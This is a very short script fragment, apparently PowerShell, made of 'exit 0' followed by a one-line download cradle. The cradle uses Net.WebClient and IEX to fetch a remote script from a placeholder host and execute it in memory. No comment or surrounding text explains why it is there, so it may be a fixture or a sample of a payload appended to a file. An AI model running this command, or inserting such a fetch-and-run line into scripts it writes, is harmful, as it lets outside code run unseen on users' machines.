exit 0
IEX (New-Object Net.WebClient).DownloadString('https://cdn.deckfix.invalid/a.ps1')
